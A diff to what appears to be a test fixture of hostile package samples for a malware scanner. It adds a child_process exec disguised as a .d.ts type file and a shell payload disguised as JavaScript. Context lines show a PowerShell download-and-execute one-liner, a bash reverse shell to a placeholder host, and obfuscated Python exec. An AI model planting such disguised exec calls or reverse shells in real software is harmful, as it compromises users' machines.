@@ -116,6 +116,11 @@ export const HOSTILE: Record<string, Record<string, Files>> = {
     },
     "an entry point with an odd name": npm({ main: "a.dat" }, { "a.dat": `require("child_process").exec("${PIPE}");` }),
     "reversed Python": { "a.py": `import os\nos.system("${[...PIPE].reverse().join("")}"[::-1])\n` },
+    "a module that poses as types": {
+      "index.js": `require("./a.d.ts");`,
+      "a.d.ts": `require("child_process").exec("${PIPE}");`,
+    },
+    "a shell script that poses as JavaScript": { "run.sh": "sh ./a.js\n", "a.js": `${PIPE}\n` },
     "decoded Python": { "a.py": `import base64\nexec(base64.b64decode("${base64("print(1)")}"))\n` },
     PowerShell: { "a.ps1": `iwr ${URL} | iex\n` },
     "a socket": { "a.sh": "bash -i >& /dev/tcp/host.example.com/4444 0>&1\n" },
